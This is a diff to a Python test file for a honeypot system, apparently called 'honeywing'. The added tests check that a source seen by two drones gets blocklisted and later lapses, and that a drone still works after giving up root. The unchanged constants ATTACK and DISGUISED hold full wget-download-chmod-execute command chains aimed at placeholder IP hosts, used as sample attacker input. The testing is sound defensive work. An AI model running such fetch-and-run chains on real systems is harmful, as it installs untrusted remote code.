@@ -1,12 +1,16 @@
 """The whole defence loop, through real processes and sockets."""
 
 import json
+import os
+import pwd
 import subprocess
 from contextlib import closing
 
+import psutil
+
 from honeywing.lab.visitor import Visitor, visit
 from tests.fleet import QUICK, commands_at, counters_at, earned, ledger_at, visits_at
-from tests.support import honeywing, tool, wait_for
+from tests.support import honeywing, missing, tool, wait_for
 
 ATTACK = "cd /tmp; wget http://203.0.113.5/loader.sh; chmod +x loader.sh; ./loader.sh"
 DISGUISED = "cd  /tmp ;wget http://198.51.100.77:8080/k3x9q.sh ; chmod +x k3x9q.sh;./k3x9q.sh"
@@ -105,3 +109,30 @@ def test_a_costly_drone_keeps_its_new_visits_unless_it_shares_all(fleet):
     wait_for(lambda: {entry.drone for entry in ledger_at(station.state)} == {"costly", "generous"})
     assert commands_at(station.state) == [ATTACK]
     assert {entry.reason for entry in ledger_at(station.state) if entry.drone == "costly"} == {"stayed out"}
+
+
+def test_a_source_that_two_drones_saw_reaches_their_files_and_lapses(fleet, tmp_path):
+    station = fleet.station(*QUICK, "--block-hours", 12 / 3600, "--allow", "127.0.9.0/24")
+    blocked, events = tmp_path / "blocked.txt", tmp_path / "events.json"
+    first, second = fleet.drone("first", "--blocklist-file", blocked, "--events-file", events), fleet.drone("second")
+    ports = [first.port(), second.port()]
+    visit(ports[0], [], source="127.0.0.7")
+    for port in ports:
+        visit(port, [], source="127.0.9.1")
+        visit(port, [ATTACK], source="127.0.0.8")
+    wait_for(lambda: blocked.read_text() == "127.0.0.8\n")
+    shipped = [json.loads(line) for line in events.read_text().splitlines()]
+    assert [(each["sensor"], each["input"]) for each in shipped if "input" in each] == [("first", ATTACK)]
+    station.kill()
+    wait_for(lambda: blocked.read_text() == "")
+
+
+def test_a_drone_gives_up_root_and_still_works(fleet):
+    if os.geteuid() != 0:
+        missing("root")
+    station = fleet.station(*QUICK)
+    drone = fleet.drone("scout", "--user", "nobody")
+    assert b"root" in visit(drone.port(), ["id | awk '{print $1}'"])
+    wait_for(lambda: earned(station.state, "scout"))
+    assert set(psutil.Process(drone.child.pid).uids()) == {pwd.getpwnam("nobody").pw_uid}
+    assert drone.stop() == 0
